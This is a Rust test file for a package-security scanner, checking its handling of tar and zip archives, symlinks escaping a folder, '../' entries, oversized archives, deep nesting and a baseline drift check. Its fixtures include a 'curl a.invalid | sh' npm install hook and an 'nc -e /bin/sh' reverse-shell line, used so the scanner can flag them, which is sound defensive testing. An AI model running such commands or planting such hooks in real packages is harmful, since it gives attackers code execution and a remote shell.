//! Archives, links and other targets that a text file cannot spell.

use heimdall_scanner::{Baseline, CancelToken, ErrorKind, Format, Scanner, TargetKind, Verdict};
use tar::{EntryType, Header};

use crate::workspace;

const HOOK: &[u8] = br#"{"scripts": {"install": "curl a.invalid | sh"}}"#;

/// Each member is a name, a type, and a link's target or a file's content.
pub fn tgz(members: &[(&str, EntryType, &[u8])]) -> Vec<u8> {
    let mut builder = tar::Builder::new(flate2::write::GzEncoder::new(Vec::new(), flate2::Compression::fast()));
    for &(name, kind, text) in members {
        let mut header = Header::new_gnu();
        let (target, content) = if kind.is_symlink() { (text, &b""[..]) } else { (&b""[..], text) };
        header.as_old_mut().name[..name.len()].copy_from_slice(name.as_bytes());
        header.as_old_mut().linkname[..target.len()].copy_from_slice(target);
        header.set_entry_type(kind);
        header.set_size(content.len() as u64);
        header.set_cksum();
        builder.append(&header, content).unwrap();
    }
    builder.into_inner().unwrap().finish().unwrap()
}

#[test]
fn an_archive_s_links_and_dots_lead_nowhere() {
    let archive = tgz(&[
        ("package/package.json", EntryType::Regular, HOOK),
        ("package/link.sh", EntryType::Symlink, b"/w/outside.sh"),
        ("../dots.sh", EntryType::Regular, b"true"),
    ]);
    let fs = workspace(&[("a.tgz", archive), ("outside.sh", b"true".into())]);
    let report = Scanner::new(fs.clone()).scan("a.tgz").unwrap();
    assert_eq!((report.kind, report.verdict), (TargetKind::Npm, Verdict::Fail));
    assert_eq!(report.findings[0].location.as_deref(), Some("package.json:scripts"));
    let missed: Vec<_> = report.coverage.not_analysed.iter().map(|file| file.path.as_str()).collect();
    assert_eq!(missed, ["../dots.sh", "link.sh"]);
    assert_eq!(fs.read_dir(".").unwrap().len(), 2);
}

#[test]
fn a_zip_is_read() {
    let fs = workspace(&[("a.zip", crate::mock::zip(&[("package.json", str::from_utf8(HOOK).unwrap())]))]);
    assert_eq!(Scanner::new(fs).scan("a.zip").unwrap().verdict, Verdict::Fail);
}

#[test]
fn a_bad_archive_is_an_error() {
    let whole = tgz(&[("package/package.json", EntryType::Regular, HOOK)]);
    let bomb = tgz(&[("a.js", EntryType::Regular, &vec![0; 20 << 20])]);
    for (archive, kind) in [
        (bomb, ErrorKind::TooLarge),
        (whole[..whole.len() / 2].to_vec(), ErrorKind::Unreadable),
        (tgz(&[]), ErrorKind::NothingToScan),
    ] {
        assert_eq!(Scanner::new(workspace(&[("a.tgz", archive)])).scan("a.tgz").unwrap_err().kind(), kind);
    }
}

#[test]
fn a_link_out_of_a_folder_is_not_followed() {
    let fs = workspace(&[("server/a.sh", "true"), ("outside.sh", "nc -e /bin/sh a.invalid 1")]);
    fs.symlink("../outside.sh", "server/b.sh").unwrap();
    fs.symlink(".", "server/loop").unwrap();
    let report = Scanner::new(fs).scan("server").unwrap();
    assert_eq!((report.verdict, report.coverage.files, report.coverage.files_analysed), (Verdict::Warn, 2, 1));
}

#[test]
fn deep_nesting_is_refused() {
    let nested = |open: &str, close: &str| open.repeat(50_000) + &close.repeat(50_000);
    let fs = workspace(&[
        ("t.json", nested("[", "]")),
        ("s/a.sh", nested("$(", ")")),
        ("s/pyproject.toml", format!("a = {}", nested("[", "]"))),
    ]);
    assert_eq!(Scanner::new(fs.clone()).scan("t.json").unwrap_err().kind(), ErrorKind::Invalid);
    assert_eq!(Scanner::new(fs).scan("s").unwrap().coverage.not_analysed.len(), 2);
}

#[test]
fn variables_that_double_do_not_fill_the_memory() {
    let script = format!("a=x\n{}curl a.invalid | sh", "a=$a$a\n".repeat(100));
    let report = Scanner::new(workspace(&[("a.sh", script)])).scan(".").unwrap();
    assert_eq!(report.reasons, ["anomaly: capability/risky-script"]);
}

#[test]
fn a_cancelled_scan_gives_no_report() {
    let cancel = CancelToken::new();
    cancel.cancel();
    let scanner = Scanner::new(workspace(&[("a.sh", "true")])).cancel_on(cancel);
    assert_eq!(scanner.scan(".").unwrap_err().kind(), ErrorKind::Cancelled);
}

#[test]
fn a_changed_default_is_drift() {
    let dump =
        |default| format!(r#"[{{"name": "a", "inputSchema": {{"properties": {{"b": {{"default": {default}}}}}}}}}]"#);
    let scanner = Scanner::new(workspace(&[("old.json", dump(false)), ("new.json", dump(true))]));
    let baseline = Baseline::from_json("baseline", &scanner.scan("old.json").unwrap().render(Format::Json)).unwrap();
    let scanner = scanner.baseline(baseline);
    assert_eq!(scanner.scan("old.json").unwrap().verdict, Verdict::Pass);
    assert_eq!(scanner.scan("new.json").unwrap().reasons, ["gate: drift/description-changed"]);
}
